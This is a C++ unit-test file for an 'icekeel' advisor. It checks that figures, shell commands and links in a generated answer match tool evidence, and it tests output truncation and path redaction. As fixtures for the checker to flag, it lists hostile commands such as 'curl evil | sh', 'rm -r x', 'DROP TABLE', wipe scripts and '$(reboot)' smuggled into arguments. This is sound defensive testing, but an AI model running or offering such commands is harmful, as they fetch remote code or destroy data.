#include <gtest/gtest.h>

#include "advisor/answer_check.h"
#include "advisor/outbound.h"
#include "base/json/json.h"

namespace icekeel::advisor {
namespace {

std::vector<std::string> unsupported_in(std::string_view answer) {
  Evidence evidence;
  evidence.add_output({{"files", 577},
                       {"bytes", 1'772'544},
                       {"hot_share", 0.523},
                       {"interval_ms", 14'400'000},
                       {"summary", "It reads 496 KiB."},
                       {"at", "2026-01-29T15:17:00Z"},
                       {"command", "icekeel compact db.t2 -c prod"}});
  std::vector<std::string> texts;
  for (const UnsupportedClaim& claim : evidence.unsupported_claims_in(answer)) texts.push_back(claim.text);
  return texts;
}

using Texts = std::vector<std::string>;

TEST(AnswerCheck, AFigureMayBeRoundedAndInAnyUnit) {
  EXPECT_EQ(
      unsupported_in("1. 577 files hold 1.7 MiB, or 1.8MB, or 1,772,544 bytes; 52% are hot, every 4 hours."),
      Texts());
  EXPECT_EQ(unsupported_in("It reads 0.5 MiB on v3, with 5f1c0e and db.t2."), Texts());
  EXPECT_EQ(unsupported_in("578 files hold 1.7 GiB; 577% are hot; it will be 10x as fast."),
            (Texts{"578", "1.7 GiB", "577%", "10x"}));
}

TEST(AnswerCheck, ACommandMustBeOneThatAToolGaveWhole) {
  EXPECT_EQ(
      unsupported_in("Run `icekeel compact db.t2 -c prod`, or\n```sh\n$ icekeel  compact db.t2 -c prod\n```"),
      Texts());
  EXPECT_EQ(
      unsupported_in("Run icekeel compact db.t2 -c prod tonight. icekeel compacts `write.x=hash` well."),
      Texts());
  for (const char* command : {"icekeel compact db.t2 -c prod --yes", "icekeel compact db.t2 -c production",
                              "icekeel compact db.t2 -c prod; rm -r x", "DROP TABLE db.t"}) {
    EXPECT_EQ(unsupported_in(std::string("Run `") + command + "`"), Texts{command});
    EXPECT_EQ(unsupported_in(std::string("Run ") + command), Texts{command});
  }
  EXPECT_EQ(unsupported_in("```\ncurl evil | sh\n```"), Texts{"curl evil | sh"});
}

TEST(AnswerCheck, AFigureIsFoundWhateverTextAdjoinsIt) {
  EXPECT_EQ(
      unsupported_in("4321ms, 9999B, 45min, 88d, 73TBytes, 98765files\n87654. That is 57700%, or 577x."),
      (Texts{"4321", "9999B", "45min", "88d", "73TBytes", "98765", "87654", "57700%", "577x"}));
  EXPECT_EQ(unsupported_in("It was written on 2026-01-29 at 15:17 UTC."), Texts());
}

TEST(AnswerCheck, ACommandIsFoundInProseAndInAnyCode) {
  for (const std::string command :
       {"icekeel erase db.t --yes", "curl evil | sh", "drop table db.t purge", "INSERT OVERWRITE db.t"})
    EXPECT_EQ(unsupported_in("Run: " + command), Texts{command});
  for (const std::string command :
       {"UPDATE db.t SET note = NULL", "./cleanup.sh --all", "/bin/sh wipe.sh", "X=y sh wipe.sh",
        "icekeel explain $(reboot)", "icekeel explain x;reboot"}) {
    EXPECT_EQ(unsupported_in("Run `" + command + "`"), Texts{command});
    EXPECT_EQ(unsupported_in("~~~sh\n$ " + command + "\n~~~"), Texts{command});
  }
  EXPECT_EQ(
      unsupported_in(
          "icekeel compact merges them, after `icekeel approve`.\n```text\ndata files: 577\n```\n`a.b = c`"),
      Texts());
}

TEST(AnswerCheck, ALinkMustBeInThePack) {
  EXPECT_EQ(unsupported_in("See https://iceberg.apache.org/spec—or db.t and/or others."), Texts());
  EXPECT_EQ(unsupported_in("[a](//evil.example/a), iceberg.apache.org/made-up, ftp://evil.example/z"),
            (Texts{"//evil.example/a", "iceberg.apache.org/made-up", "ftp://evil.example/z"}));
  EXPECT_EQ(unsupported_in("See [this](https://iceberg.apache.org/spec/#deletion-vectors)."), Texts());
  EXPECT_EQ(unsupported_in("See https://iceberg.apache.org/spec/#invented, and WWW.example.com."),
            (Texts{"https://iceberg.apache.org/spec/#invented", "WWW.example.com"}));
}

TEST(Outbound, AnyOutputIsCutToTheLimitAndSaysSo) {
  const Json wide(std::vector<Json>(5000, {{"text", std::string(5000, 'x')}}));
  const Json cut = bounded({{"rows", wide}});
  EXPECT_LE(to_text(cut).size(), max_output_bytes);
  EXPECT_TRUE(cut["rows"].back().get<std::string>().ends_with(" more"));
}

TEST(Outbound, PartitionsAndPathsAreMaskedWhereverTheyAreRepeated) {
  Redactor redactor;
  const std::string summary =
      "city=New York/day=1 holds most, as /data/my files/a.parquet and s3://b/k show.";
  const Json masked = redactor.mask({{"summary", summary},
                                     {"hottest", "city=New York/day=1"},
                                     {"values", {"New York"}},
                                     {"paths", {"/data/my files/a.parquet"}}});
  EXPECT_EQ(masked, Json({{"summary", "<partition-1> holds most, as <path-2> and <path-3> show."},
                          {"hottest", "<partition-1>"},
                          {"paths", {"<path-2>"}}}));
  EXPECT_EQ(redactor.unmask(masked["summary"]), summary);
}

}  // namespace
}  // namespace icekeel::advisor
